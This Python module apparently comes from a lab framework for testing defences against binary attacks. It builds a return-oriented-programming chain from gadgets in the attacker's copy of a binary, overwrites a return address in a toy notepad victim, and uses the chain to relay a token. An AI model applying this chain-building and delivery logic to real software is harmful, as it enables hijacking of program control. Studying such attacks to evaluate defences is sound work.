"""Return-oriented programming, with gadgets from the attacker's own copy of the file.

It reads nothing from the target, so it needs the target's code to be where the copy's was.
"""

from rewritelab.attacks.chain import Call, Chain, find_chain
from rewritelab.attacks.model import TOKEN_SIZE, Attack, AttackBroken, Attacker, Goal
from rewritelab.attacks.survey import WORD, Layout, survey
from rewritelab.attacks.symbolic import Machine, Stack
from rewritelab.attacks.victims.notepad import NOTE_SIZE, NOTEPAD, Notepad
from rewritelab.attacks.walk import Code, walk

_PROLOGUE_STEPS = 50_000


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    code = Code(attacker.copy, layout.base)

    # The saved note is at a known address: its start takes the token, the rest any fake frames.
    note = layout.address("saved_note")
    source, sink = attacker.relay
    calls = (
        Call("read", (source, note, TOKEN_SIZE), TOKEN_SIZE),
        Call("write", (sink, note, TOKEN_SIZE), TOKEN_SIZE),
        Call("exit_group", (), None),
    )
    chain = find_chain(code, calls, scratch=range(note + TOKEN_SIZE, note + NOTE_SIZE))
    attacker.did(
        "find gadgets",
        f"{len(chain.gadgets)} gadgets read from descriptor {source}, write to {sink} and exit",
        _listing(chain, layout),
    )

    stack = layout.return_slot + _return_gap(code, layout.address("edit_note"))
    target = Notepad(attacker.connect())
    target.edit()
    target.write(TOKEN_SIZE, chain.scratch)
    target.write(layout.return_slot, WORD.pack(chain.entry))
    target.write(stack, chain.stack)
    attacker.did(
        "deliver the chain",
        f"the first gadget's address at offset {layout.return_slot}, "
        f"and {len(chain.stack)} bytes of stack at offset {stack}",
    )

    attacker.did("return", "`save` makes edit_note return")
    target.save()
    target.quit()


def _return_gap(code: Code, function: int) -> int:
    """How far above its return address a function leaves the stack pointer."""
    link = code.isa.link_register
    if link is None:
        return WORD.size
    mark = 1 << 63
    entry = Machine({code.isa.stack_pointer: Stack(0), link: mark}, scratch=range(0))
    # By its first system call, the function has put the link register in its frame.
    for stop in walk(code, entry, function, guesses=_PROLOGUE_STEPS, steps=_PROLOGUE_STEPS):
        stores = stop.machine.stored.values()
        spills = [at.offset for at, _, value in stores if value == mark and isinstance(at, Stack)]
        if spills:
            return -max(spills)
    raise AttackBroken("could not tell where edit_note keeps its return address")


def _listing(chain: Chain, layout: Layout) -> tuple[str, ...]:
    lines = []
    for n, gadget in enumerate(chain.gadgets, 1):
        lines.append(f"gadget {n}: {gadget.purpose}")
        lines += [f"  {layout.describe(i.address):<18} {i}" for i in gadget.instructions]
    return tuple(lines)


ATTACK = Attack(
    "rop",
    "code reuse",
    "chains gadgets found in its own copy of the file",
    NOTEPAD,
    Goal.RELAY,
    _run,
)
